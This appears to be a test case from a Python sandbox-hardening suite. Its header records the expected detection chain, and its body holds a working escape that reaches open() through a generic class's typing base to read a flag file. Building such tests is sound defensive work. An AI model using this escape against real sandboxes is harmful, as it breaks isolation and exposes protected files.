# ---
# title: Reach typing's functions through a type parameter
# class: sandbox-escape
# severity: high
# needs: {python: ">=3.12"}
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The syntax makes the interpreter import typing, and the class's base is an object from there.
class Box[T]:
    pass
alias = type(Box.__orig_bases__[0])
print(alias.__call__.__builtins__["open"]("/opt/app-root/flag.txt").read())
